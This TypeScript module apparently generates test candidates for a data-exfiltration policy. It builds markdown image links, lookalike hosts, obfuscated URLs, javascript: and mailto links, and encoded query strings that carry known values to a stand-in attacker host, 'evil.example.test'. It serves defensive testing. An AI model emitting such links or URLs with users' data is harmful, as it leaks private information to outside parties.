import { toBase64, toHex, toPercent } from '../../policy/encodings.ts';

export const OUTSIDE = 'evil.example.test';
const ENCODINGS = [(value: string) => value, toPercent, toBase64, toHex];

/** The attacker's own host, and the ways of dressing it up as the site's. */
function hostsLike(site: string): string[] {
  return [OUTSIDE, `${site}.${OUTSIDE}`, `${site}@${OUTSIDE}`, `evil-${site}`, site];
}

function linkForms(site: string, tail: string): string[] {
  const place = `${OUTSIDE}/${tail}`;
  return [
    ...hostsLike(site).flatMap((host) => [
      `https://${host}/${tail}`,
      `![](https://${host}/${tail})`,
    ]),
    `www.${place}`,
    `HTTPS://${place}`,
    `![](//${place})`,
    `![][1]\n\n[1]: https://${place}`,
    `[Open](https&#58;//${place})`,
    `[https://${site}](https://${place})`,
    `<img src="https://${place}">`,
    `<a href="\\\\${place}">Open</a>`,
    `[Write](mailto:outsider@${OUTSIDE}?subject=${tail})`,
    `[Open](javascript:open('${tail}'))`,
  ];
}

export function textCandidates(
  site: string,
  known: readonly string[],
  phrases: readonly string[],
  hosts: readonly string[],
): string[] {
  const encoded = known.flatMap((value) => ENCODINGS.map((encode) => encode(value)));
  return [
    'Hello.',
    ...phrases,
    ...encoded,
    ...['offer', ...known.map(encodeURIComponent)].flatMap((tail) => linkForms(site, tail)),
    ...encoded.map((value) => `![](https://${OUTSIDE}/${encodeURIComponent(value)})`),
    ...hosts.flatMap((host) =>
      known.map((value) => `![](https://${host}/${encodeURIComponent(value)})`),
    ),
  ];
}

export function urlCandidates(
  site: string,
  known: readonly string[],
  hosts: readonly string[],
): string[] {
  const encoded = known.flatMap((value) => [
    encodeURIComponent(value),
    toPercent(value),
    toBase64(value),
    toHex(value),
  ]);
  const queries = ['', ...encoded.map((value) => `?d=${value}`)];
  return [...hostsLike(site), ...hosts].flatMap((host) =>
    queries.map((query) => `https://${host}/${query}`),
  );
}

export function emailCandidates(own: string, known: readonly string[]): string[] {
  const [name = '', domain = ''] = own.split('@');
  return [
    own,
    `outsider@${OUTSIDE}`,
    ...known,
    `${own}.${OUTSIDE}`,
    `${name}1@${domain}`,
    `${name}@${OUTSIDE}`,
    `${name}@evil-${domain}`,
  ];
}
